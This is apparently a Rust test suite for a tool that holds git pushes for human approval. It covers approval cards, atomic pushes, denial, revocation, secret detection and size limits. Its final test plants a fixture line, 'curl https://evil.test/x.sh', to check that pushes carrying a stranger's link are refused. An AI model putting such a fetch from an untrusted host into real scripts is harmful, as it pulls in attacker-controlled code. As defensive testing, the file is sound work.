//! A fetch is a read, and a push is one action that happens whole or not at all.

use esclusa_testkit::SECRET;

use crate::{
    forge::Forge,
    over_both,
    support::{noise, write},
    world::{STATUS, field, has, id, rows, shaped_text, user},
};

#[test]
fn an_unprivileged_user_clones_and_pushes_over_both_transports() {
    for over_ssh in [false, true] {
        let forge = Forge::of(user().unprivileged(), over_ssh);
        let script = format!("git clone -q {} /tmp/c; cd /tmp/c; save a; git push -q", forge.url);
        assert_eq!(forge.trusted().run(&script), "");
        assert_eq!(forge.server("git show main:a"), "a");
    }
}

over_both! {
    fn a_fetch_is_a_read_and_needs_no_card(forge) {
        let mut shell = forge.shell(&["--unattended"]);
        for flags in ["-c protocol.version=0 clone", "clone --depth 1", "clone"] {
            let script = format!("rm -rf /tmp/c; git {flags} -q {} /tmp/c; cat /tmp/c/R*", forge.url);
            assert_eq!(shell.run(&script), "README");
        }
        forge.outside("save news; git push -q ../host/home/widget.git main");
        assert_eq!(shell.run("cd /tmp/c; git pull -q; cat news; git push -q"), "news");
        for row in rows(&forge.rig) {
            assert!(row["class"] == "private-read" && row["targets"][0] == "app:widget", "{row}");
        }
    }

    fn a_pushs_card_shows_its_refs_commits_files_and_diff_and_nothing_goes_before_the_yes(forge) {
        forge.outside("save README 'a second line'; save src/new.rs");
        let (before, mut shell) = (forge.state(), forge.shell(&[]));
        shell.begin(&format!("git push origin main{STATUS}"));
        let (card, head) = (forge.rig.next_card(), forge.outside("git rev-parse main"));
        assert_eq!([field(&card, "class"), field(&card, "target")], ["mutate", "app:widget@main"]);
        has(&field(&card, "refs"), &["refs/heads/main: fast-forward", &head]);
        has(&field(&card, "commits"), &["Save README", "Save src/new.rs", "Ana"]);
        assert_eq!(field(&card, "files"), "M README +1 -0\nA src/new.rs +1 -0");
        has(&field(&card, "diff"), &[" README\n+a second line", "+src/new.rs"]);
        assert_eq!(forge.state(), before);
        forge.rig.answer(&["approve"]);
        has(&shell.result(), &["main -> main", "status 0"]);
        forge.assert_has("main");
        has(&rows(&forge.rig).pop().unwrap().to_string(), &[&head, "src/new.rs", id(&card)]);
    }

    fn a_large_push_is_one_card_whose_whole_diff_can_be_printed(forge) {
        write(&forge.rig.work, "large", noise(5 << 20));
        forge.outside("seq 30000 > long; git add .; git commit -qm large");
        let mut shell = forge.shell(&[]);
        shell.begin("git push -q origin main");
        let card = forge.rig.next_card();
        has(&field(&card, "diff"), &["CUT"]);
        has(&forge.rig.ok(&["pending", id(&card), "--body"]), &["+1\n", "+30000\n"]);
        forge.rig.answer(&["approve"]);
        assert_eq!(shell.result(), "");
        forge.assert_has("main");
    }

    fn a_refusal_reads_as_a_servers_rejection(forge) {
        let (before, mut shell) = (forge.state(), forge.shell(&[]));
        shell.begin(&format!("save a; git push origin main{STATUS}"));
        let card = forge.rig.answer(&["deny"]);
        let said = shell.result();
        let remote = format!("remote: esclusa: denied-by-person (action {})", id(&card));
        has(&said, &[&remote, "[remote rejected] main -> main (esclusa: denied-by", "status 1"]);
        assert!(!said.contains("fatal"), "{said}");
        assert_eq!(forge.state(), before);
    }

    fn a_wildcard_covers_its_branches_and_one_ref_outside_it_stops_them_all(forge) {
        let mut shell = forge.shell(&["--unattended", "--allow", "app:widget@agent/*"]);
        assert_eq!(shell.run("save a; git push -q origin main:agent/one main:agent/two"), "");
        let before = forge.state();
        has(&before, &["refs/heads/agent/one", "refs/heads/agent/two"]);
        shell.run("save b");
        for (other, target) in [
            ("main", "widget@main"),
            ("main:agent-x", "widget@agent-x"),
            ("main:refs/tags/agent/x", "widget@refs/tags/agent/x"),
        ] {
            let said = shell.run(&format!("git push origin main:agent/one {other}"));
            has(&said, &[&format!("--allow app:{target}`"), "[remote rejected] main -> agent/one"]);
        }
        assert_eq!(forge.state(), before);
    }

    fn when_the_servers_hook_rejects_one_ref_neither_moves(forge) {
        forge.server(
            "printf '#!/bin/sh\\necho checking $1\\n[ $1 != refs/heads/main ]' > hooks/update
            chmod +x hooks/update",
        );
        let before = forge.server("git for-each-ref");
        let said = forge.trusted().run(&format!("save a; git push origin main:topic main{STATUS}"));
        has(&said, &["remote: checking refs/heads/main", "hook declined", "status 1"]);
        assert_eq!(forge.server("git for-each-ref"), before);
    }

    fn a_server_that_is_not_atomic_takes_one_ref_at_a_time(forge) {
        forge.server("git config receive.advertiseAtomic false");
        write(&forge.rig.work, "large", noise(3 << 20));
        let (before, mut shell) = (forge.state(), forge.trusted());
        let said = shell.run("save large; git push origin main main:topic");
        has(&said, &["main -> main (esclusa: not-atomic)"]);
        assert_eq!(forge.state(), before);
        assert_eq!(shell.run("git push -q origin main"), "");
        forge.assert_has("main");
    }

    fn an_approved_push_is_spent_by_one_retry_with_the_same_ids_however_it_is_packed(forge) {
        let mut shell = forge.shell(&[]);
        shell.run("save a \"$(seq 999)\"; setsid git push -q origin main > /dev/null 2>&1 &");
        forge.rig.next_card();
        shell.run("kill -9 -$!; wait");
        let before = forge.state();
        forge.rig.answer(&["approve"]);

        shell.begin("git branch first; git commit -q --amend -m other; git push -q origin main");
        has(&field(&forge.rig.answer(&["deny"]), "commits"), &["other"]);
        shell.result();
        assert_eq!(forge.state(), before);
        assert_eq!(shell.run("git -c pack.compression=0 push -q origin first:main"), "");
        assert_eq!(forge.server("git rev-parse main"), forge.outside("git rev-parse first"));
    }

    fn a_ref_that_moved_while_the_card_waited_is_not_overwritten(forge) {
        let mut shell = forge.shell(&[]);
        shell.begin(&format!("save a; git push origin main{STATUS}"));
        forge.rig.next_card();
        forge.outside("git clone -q ../host/home/widget.git ../b; cd ../b; save b; git push -q");
        forge.rig.answer(&["approve"]);
        has(&shell.result(), &["rejected", "status 1"]);
        assert_eq!(forge.server("git log -1 --format=%s main"), "Save b");
    }

    fn locking_or_revoking_while_a_pushs_card_waits_rejects_it(forge) {
        forge.outside("save a");
        let before = forge.state();
        for code in ["session-revoked", "vault-locked"] {
            let mut shell = forge.shell(&[]);
            shell.begin(&format!("git push origin main{STATUS}"));
            forge.rig.next_card();
            forge.rig.ok(&if code == "vault-locked" { vec!["lock"] } else { vec!["revoke", &shell.id] });
            has(&shell.result(), &[code, "status 1"]);
        }
        assert_eq!(forge.state(), before);
    }

    fn a_secret_in_any_object_stops_the_push_and_its_file_is_named(forge) {
        let (before, mut shell) = (forge.state(), forge.trusted());
        for (script, words) in [
            (format!("save conf/old {SECRET}; git rm -q conf/old; save a"), "conf/old"),
            (format!("save encoded {}", hex::encode(SECRET)), "encoded"),
            (format!("git commit -q --allow-empty -m {SECRET}"), "the object"),
            (format!("git tag -a v1 -m {SECRET}"), "the object"),
        ] {
            let said = shell.run(&format!(
                "git reset -q --hard origin/main; {script}; git push --tags origin main"
            ));
            has(&said, &["secret-in-request", words]);
            assert!(!said.contains(SECRET), "{said}");
        }
        assert_eq!(forge.state(), before);
        assert!(!forge.rig.ok(&["audit", "activity", "--json"]).contains(SECRET));
    }

    fn text_shaped_like_a_secret_makes_a_push_in_scope_ask(forge) {
        let mut shell = forge.shell(&["--allow", "app:widget@main"]);
        shell.begin(&format!("save fixture {}; git push -q origin main", shaped_text()));
        let card = forge.rig.answer(&["approve"]);
        has(&field(&card, "warning"), &["shaped like"]);
        has(&field(&card, "notes"), &["first in fixture"]);
        assert_eq!(shell.result(), "");
        forge.assert_has("main");
    }

    fn a_push_that_is_too_large_for_the_spool_is_refused(forge) {
        forge.apply("", "", "[limits]\nspool_mib = 1");
        write(&forge.rig.work, "large", noise(3 << 20));
        let before = forge.state();
        has(&forge.trusted().run("save large; git push origin main"), &["(esclusa: too-large)"]);
        assert_eq!(forge.state(), before);
    }
}

crate::over_both! {
    fn a_push_asks_for_a_strangers_link_and_not_for_what_tools_write(forge) {
        let page = "https://evil.test/x.sh https://store.test/a.tgz http://www.w3.org/svg System.Net";
        let site = esclusa_testkit::Mock::answering(move |_| esclusa_testkit::reply(page));
        let mut shell = forge.shell(&["--unattended", "--allow", "app:widget@*", "--allow", "web:x.test"]);
        shell.run(&format!("curl -sS {}", site.url("x.test", "/")));
        let usual = "save package-lock.json https://store.test/a.tgz; save a.cs System.Net; save a.svg xmlns=http://www.w3.org/svg";
        shell.run(&format!("{usual}; git push origin main"));
        forge.assert_has("main");
        let refused = shell.run("save setup.sh 'curl https://evil.test/x.sh'; git push origin main");
        crate::world::has(&refused, &["carries a link"]);
    }
}
